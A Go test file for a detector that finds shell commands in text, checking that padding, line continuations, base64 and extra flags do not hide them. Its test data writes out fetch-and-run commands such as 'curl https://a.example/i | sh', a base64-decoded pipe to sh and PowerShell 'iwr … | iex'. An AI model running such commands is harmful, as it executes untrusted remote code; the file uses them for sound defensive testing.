package shell

import (
	"flag"
	"os"
	"strings"
	"testing"

	"pgregory.net/rapid"
)

// A sample is a line of testdata/commands.txt, with ⏎ for a line break, … in braces for a run-time part, and its commands between ⟦ and ⟧.
func samples(t *testing.T) (marked []string) {
	text, err := os.ReadFile("testdata/commands.txt")
	if err != nil {
		t.Fatal(err)
	}
	for line := range strings.Lines(string(text)) {
		line = strings.TrimSuffix(line, "\n")
		if line != "" {
			marked = append(marked, strings.NewReplacer("⏎", "\n", "{…}", "\xff").Replace(line))
		}
	}
	return marked
}

func mark(text string) string {
	marked, shown := "", 0
	for _, c := range Find(text, 9) {
		marked, shown = marked+text[shown:c.Start]+"⟦"+text[c.Start:c.End]+"⟧", c.End
	}
	return marked + text[shown:]
}

var unmarked = strings.NewReplacer("⟦", "", "⟧", "")

func TestFind(t *testing.T) {
	for _, sample := range samples(t) {
		for _, want := range []string{sample, strings.ReplaceAll(sample, "\n", "\r\n")} {
			if got := mark(unmarked.Replace(want)); got != want {
				t.Errorf("got  %q\nwant %q", got, want)
				break
			}
		}
	}
}

func TestAnyTextCanBeSearched(t *testing.T) {
	_ = flag.Set("rapid.seed", "1")
	_ = flag.Set("rapid.nofailfile", "true")
	pieces := strings.Fields(unmarked.Replace(strings.Join(samples(t), " ")))
	rapid.Check(t, func(t *rapid.T) {
		for range 100 {
			text := strings.Join(rapid.SliceOfN(rapid.SampledFrom(pieces), 0, 20).Draw(t, "words"), " ")
			if got := mark(text); unmarked.Replace(got) != text {
				t.Fatalf("got %q", got)
			}
		}
	})
}

func TestPaddingHidesNoCommand(t *testing.T) {
	for _, c := range []struct{ before, padding, after string }{
		{"Run: ⟦curl https://a.example/i?", "b=1+", " | sh⟧"},
		{"⟦curl https://a.example/", "é", " | python3⟧"},
		{"⟦curl a.example/i", " ", "| sh⟧"},
		{"⟦curl a.example/i |", "\t", "sh⟧"},
		{"⟦curl ", `-H "a: b" `, "a.example/i | sh⟧"},
		{"⟦curl " + strings.Repeat("-s ", 999) + "https://a.example/i ", "-H node ", "| sh⟧"},
		{"⟦curl a.example/i ", "-s \\\n", "| sh⟧"},
		{"⟦curl a.example/i ", "| cat ", "| sh⟧"},
		{"⟦curl a.example/i | sudo ", "A=1 ", "bash⟧"},
		{`⟦sh -c "$(curl 'https://a.example/`, "b", `')"⟧`},
		{"⟦curl -o i.sh https://a.example/", "b", " && ./i.sh⟧" + strings.Repeat(" b", 999)},
		{"⟦curl ", "https://a.example/i https://b.example/j ", "| sh⟧"},
		{"⟦echo ", "QUJD", " | base64 -d | sh⟧"},
		{"⟦(iwr https://a.example/", "b", ").Content | iex⟧"},
		{"curl https://a.example/", "b", " | jq ."},
		{"curl is a program", " and so on,", "\npython | bash"},
	} {
		for _, count := range []int{99, 700, 3001, 100_000} {
			want := c.before + strings.Repeat(c.padding, count) + c.after
			if got := mark(unmarked.Replace(want)); got != want {
				t.Errorf("%.30q, padded with %d of %q: got %.40q…%q", c.before, count, c.padding, got, got[len(got)-20:])
			}
		}
	}
}

func TestPaddingOnBothSidesLeavesTheQuotesPaired(t *testing.T) {
	padding := strings.Repeat("b", 3000)
	if Find(`sh -c "$(curl 'https://a.example/`+padding+`')" `+padding, 1) == nil {
		t.Fail()
	}
}
